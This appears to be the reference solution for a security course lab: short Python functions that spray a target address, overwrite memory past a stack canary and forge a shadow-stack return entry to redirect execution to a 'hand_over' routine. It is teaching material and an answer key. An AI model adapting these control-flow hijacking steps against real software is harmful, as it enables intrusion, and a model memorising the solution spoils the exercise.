"""The reference solution of lab 2."""

from rewritelab.course.kit import Notepad, Target, p64

DISTANCE, SLACK = 32 << 40, 0x6000


def goal(target: Target) -> bytes:
    return p64(target.answers["base"] + target.symbol("hand_over"))


def spray(target: Target) -> None:
    notepad = Notepad(target)
    notepad.edit()
    notepad.write(0, goal(target) * (target.answers["canary_offset"] // 8 + 2))
    notepad.save()


def leak_canary(target: Target) -> None:
    notepad = Notepad(target)
    notepad.edit()
    frame = notepad.read(0, target.answers["canary_offset"] + 8)
    notepad.write(0, frame + goal(target))
    notepad.save()


def forge_shadow(target: Target) -> None:
    slot = target.answers["canary_offset"] + 8
    notepad = Notepad(target)
    notepad.edit()
    return_address = notepad.read(slot, 8)
    near = range(-DISTANCE - SLACK, -DISTANCE + slot + 32)
    shadow = notepad.read(near.start, len(near))
    notepad.write(near[shadow.rindex(return_address)], goal(target))
    notepad.write(slot, goal(target))
    notepad.save()
